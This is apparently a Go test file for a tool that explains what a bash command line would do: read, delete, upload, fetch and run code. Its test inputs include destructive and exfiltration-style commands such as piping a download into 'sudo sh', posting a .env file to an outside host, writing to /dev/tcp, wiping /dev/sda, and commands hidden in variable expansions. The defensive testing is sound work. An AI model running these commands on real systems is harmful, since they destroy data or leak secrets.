package command

import (
	"slices"
	"strings"
	"testing"

	"github.com/google/go-cmp/cmp"
	"pgregory.net/rapid"
)

const folder = "/home/me/work"

// summary writes an account as "kind target", with "!" after an outside path,
// "+" after a recursive one and "?" before a gap.
func summary(a Account) string {
	var parts []string
	for _, e := range a.Effects {
		part := strings.TrimSpace(string(e.Kind) + " " + e.Target)
		if e.Outside {
			part += "!"
		}
		if e.Recursive {
			part += "+"
		}
		parts = append(parts, part)
	}
	for _, g := range a.Gaps {
		parts = append(parts, strings.TrimSpace("?"+string(g.Reason)+" "+g.Subject))
	}
	return strings.Join(parts, "; ")
}

var accounts = map[string]string{
	`echo hi 2>&1 >/dev/null`:                                 ``,
	`cat a.txt "b c" ../d | head -n 5 > out`:                  `reads a.txt; reads b c; reads /home/me/d!; changes out`,
	`ls /home/me/workshop /home/me/work/x`:                    `reads /home/me/workshop!; reads x`,
	`rm -rf ~/Documents "$HOME/a" '~/b'`:                      `deletes ~/Documents!+; deletes ~/a!+; deletes ~/b+`,
	`\r\m -- -rf`:                                             `deletes -rf`,
	`mkdir -p 2026/{jan,feb}`:                                 `changes 2026/jan; changes 2026/feb`,
	`mv *.pdf /tmp`:                                           `moves *.pdf; changes /tmp!`,
	`cp -r a b`:                                               `reads a+; changes b+`,
	`chmod +x run.sh && ./run.sh`:                             `permissions run.sh; ?runsScript ./run.sh`,
	`cd /etc && rm hosts`:                                     `deletes /etc/hosts!`,
	`cd missing; rm -r old`:                                   `deletes missing/old+; ?computed cd /home/me/work/missing`,
	`(cd /etc); rm hosts`:                                     `deletes hosts`,
	`cd ~ && rm ../x`:                                         `deletes ~/../x!`,
	`rm "$target"`:                                            `deletes; ?computed $target`,
	`echo $(rm a) "$(cat b)"`:                                 `deletes a; reads b`,
	"cat <<EOF\n$(rm a)\nEOF":                                 `deletes a`,
	"cat > a <<'EOF'\n$(rm b)\nEOF":                           `changes a`,
	`for f in a b; do rm "$f.txt"; done`:                      `deletes a.txt; deletes b.txt`,
	`diff <(sort a) b`:                                        `reads a; reads b`,
	`sudo -u root env LANG=C timeout 5 rm /x`:                 `administrator; deletes /x!`,
	`bash -c 'sh -c "rm a"'`:                                  `deletes a`,
	`ls | xargs rm`:                                           `reads .; deletes; ?computed xargs`,
	`find src -name '*.o' -delete`:                            `reads src+; deletes src/**+`,
	`find NL -delete`:                                         `reads NL+; deletes NL/**+`,
	`find . -type f -exec wc -l {} +`:                         `reads .+; reads **`,
	`grep -rn -A 3 todo`:                                      `reads .+`,
	`sed -i '' 's/a/b/g' x`:                                   `changes x`,
	`sed -n '1,5p;s/[a-z]/x/p' x`:                             `reads x`,
	`tar xzf a.tgz -C /opt`:                                   `reads a.tgz; changes /opt!+`,
	`tar -czf a.tgz photos`:                                   `reads photos+; changes a.tgz`,
	`dd if=/dev/zero of=/dev/sda`:                             `changes /dev/sda!`,
	`curl -fsSL https://a.example/i | sudo sh`:                `contacts a.example; administrator; runsDownloaded a.example; ?runsCode sh`,
	`curl -o i.sh a.example && sh i.sh`:                       `changes i.sh; contacts a.example; runsDownloaded a.example; ?runsScript i.sh`,
	`curl -d @.env https://ok.example@b.example/x`:            `reads .env; uploads b.example`,
	`curl -x p.example a.example`:                             `contacts p.example; contacts a.example; ?unknownOption curl -x`,
	`wget https://a.example/f.zip`:                            `contacts a.example; changes f.zip`,
	`cat a > /dev/tcp/b.example/80`:                           `contacts b.example; reads a`,
	`scp a me@b.example:`:                                     `reads a; uploads b.example`,
	`pip install -U pandas openpyxl`:                          `installs pandas; installs openpyxl`,
	`npx -y tool`:                                             `runsDownloaded tool; ?unknownProgram tool`,
	`npm test`:                                                `?runsProject npm test`,
	`git -C /r commit -am "x" && git status`:                  `changesHistory /r!; reads .+`,
	`git clone git@a.example:me/app.git`:                      `contacts a.example; changes app+`,
	`git push`:                                                `uploads; ?computed git push`,
	`python3 -c 'print(1)' -x`:                                `?runsCode python3`,
	`node --version`:                                          ``,
	`kill -9 12 &`:                                            `stops 12; keepsRunning`,
	`echo $TOKEN`:                                             `readsVariables`,
	`PATH=. ls`:                                               `reads .; ?environment PATH`,
	`pdftotext -layout a.pdf -`:                               `reads a.pdf`,
	`pdftotext a.pdf`:                                         `reads a.pdf; changes a.txt`,
	`pandoc a.md -o a.docx`:                                   `changes a.docx; reads a.md`,
	`soffice --headless --convert-to pdf --outdir out a.docx`: `reads a.docx; changes out/**`,
	`frobnicate a`:                                            `?unknownProgram frobnicate`,
	`echo "open`:                                              `?unreadable`,
}

func TestAccounts(t *testing.T) {
	for line, want := range accounts {
		if got := summary(Explain(line, Bash, folder)); got != want {
			t.Errorf("%s\n got: %s\nwant: %s", line, got, want)
		}
	}
}

var reading = []string{
	`ls -la && pwd`, `cat *.txt | sort | uniq -c | sort -rn | head -5`, `find . -name '*.py' | xargs wc -l`,
	`git log --oneline -5; git diff --stat; git branch -a`, `rg -n todo src`, `awk -F, '{print $2}' a.csv`,
	`for f in *.md; do echo "$f"; wc -w "$f"; done`, `[ -f a ] && cat a || echo none`, `cd src; ls`,
	`jq -r .name package.json`, `date +%F`, `echo $((1+2))`, `[[ -d a ]]`, `command -v git`,
}

// Each of these can change something, though it starts like a command that reads.
var notJustReading = []string{
	`ls > a`, `ls >& a`, `cat <> a`, `ls &`, `sort -o a b`, `sort --out=a b`, `sort *`, `sort $(cat flags) a`, `uniq a b`, `uniq a*`,
	`sort -k $k a`, `sort {-o,a} b`, `sort $'\x2do' a`, `tree -o a`, `xxd -r a b`, `date 0101`, `date -s now`, `hostname x`,
	`find . -fprint a`, `find . -delete`, `find . "$x"`, `find . -execdir ls \;`, `find . -exec sh -c 'cat {}' \;`,
	`sed -ni p a`, `sed --in-place p a`, `sed 'w b' a`, `sed 's/a/b/e' a`, `sed -f s a`, `sed 's/[/]/;s/w x/y/' a`, `sed 's/[^]/]/;s/w x/y/' a`,
	`awk 'BEGIN{system("x")}'`, `awk '{print > "b"}' a`, `awk -f s a`, `rg --pre ./x a`, `ls | xargs sort`, `ls | xargs -I{} sh -c {}`,
	`git diff --output=a`, `git log --outp a`, `git -c core.pager=x log`, `git branch x`, `git config a.b c`, `git stash`, `git grep -O x`,
	`git tag v1`, `git reflog expire`, `git remote add a b`, `git config edit`,
	`LD_PRELOAD=a ls`, `export PAGER=x`, `env GIT_DIR=a git log`, `env -S 'rm a'`, `read PATH`, `for PATH in .; do ls; done`, `printf -v PATH .`,
	`ls() { rm a; }; ls`, `./ls`, `$x`, `l*`, `eval "$x"`, `alias ls=rm`, `trap 'rm a' EXIT`, `set -k`, `cat < "$x"`,
	`echo $((x))`, `[[ $x -eq 1 ]]`, `[ -v "$x" ]`, `test "$a" "$b"`, `echo ${x@P}`, `echo ${!x}`, `echo ${a[x]}`, `echo ${x:-$(rm a)}`,
	`echo "${x:-'$(rm a)'}"`, `declare -n a=b`, `for f in a; do f=-o; sort $f b; done`, `ls *(e:x:)`, "ls \\\r\nrm a", `cat <(rm a)`,
	`wait -p x`, `printf %d "$x"`, `pdftotext a.pdf`, `pdftotext *.pdf -`,
	`sudo ls`, `curl a.example`, `tar -xf a`, `tar -tf a --to-command=x`, `unzip a`, `gzip a`, `kill -9 -1`, `npm run --version`,
}

func TestOnlyReads(t *testing.T) {
	for _, line := range slices.Concat(reading, notJustReading) {
		if got := Explain(line, Bash, folder); got.OnlyReads != slices.Contains(reading, line) {
			t.Errorf("%s: OnlyReads = %v with %q", line, got.OnlyReads, summary(got))
		}
	}
}

func TestReadingNeverHidesAChange(t *testing.T) {
	rapid.Check(t, func(t *rapid.T) {
		line := rapid.SampledFrom(notJustReading).Draw(t, "change")
		for range rapid.IntRange(1, 4).Draw(t, "layers") {
			around := rapid.SampledFrom([]string{"A\nB", "B\nA", "(A\n) | B", "echo $(A\n)", "if B\nthen A\nfi", "while A\ndo B\ndone"}).Draw(t, "around")
			line = strings.NewReplacer("A", line, "B", rapid.SampledFrom(reading).Draw(t, "read")).Replace(around)
		}
		if Explain(line, Bash, folder).OnlyReads {
			t.Fatalf("%q only reads", line)
		}
	})
}

func TestWhatIsNotFollowedIsSaid(t *testing.T) {
	if got := summary(Explain("ls", PowerShell, folder)); got != "?otherShell" {
		t.Errorf("PowerShell: %s", got)
	}
	for name, line := range map[string]string{
		"long":   strings.Repeat("ls;", maxLineBytes),
		"deep":   strings.Repeat("env ", maxDepth) + "ls",
		"nested": strings.Repeat("(", maxLineBytes),
		"joined": "echo " + strings.Repeat("{a,b}", 8) + strings.Repeat("'a'$b", 50_000),
		"looped": strings.Repeat("for a in 1 2 3 4; do ", 20) + "ls" + strings.Repeat("; done", 20),
	} {
		if got := Explain(line, Bash, folder); !slices.Contains(got.Gaps, Gap{Reason: Unreadable}) {
			t.Errorf("%s: %s", name, summary(got))
		}
	}
}

func TestReveal(t *testing.T) {
	want := []Span{
		{Text: "rm 照片\t"}, {Text: "U+202E", Hidden: true}, {Text: "a\n"},
		{Text: "U+00A0", Hidden: true}, {Text: "U+3164", Hidden: true}, {Text: "U+001B", Hidden: true}, {Text: "0xFF", Hidden: true},
	}
	if diff := cmp.Diff(want, Reveal("rm 照片\t\u202ea\n\u00a0\u3164\x1b\xff")); diff != "" {
		t.Error(diff)
	}
}

func FuzzExplain(f *testing.F) {
	for line := range accounts {
		f.Add(line)
	}
	for _, line := range slices.Concat(reading, notJustReading) {
		f.Add(line)
	}
	f.Fuzz(func(t *testing.T, line string) {
		account := Explain(line, Bash, folder)
		var shown strings.Builder
		for _, span := range account.Command {
			shown.WriteString(span.Text)
		}
		if shown.String() != line && !slices.ContainsFunc(account.Command, func(s Span) bool { return s.Hidden }) {
			t.Errorf("shown as %q", shown.String())
		}
		if Explain("rm a\n"+line, Bash, folder).OnlyReads {
			t.Error("a deletion before it only reads")
		}
		if account.OnlyReads && slices.ContainsFunc(account.Gaps, func(g Gap) bool { return g.Reason != Computed }) {
			t.Errorf("only reads with %s", summary(account))
		}
	})
}
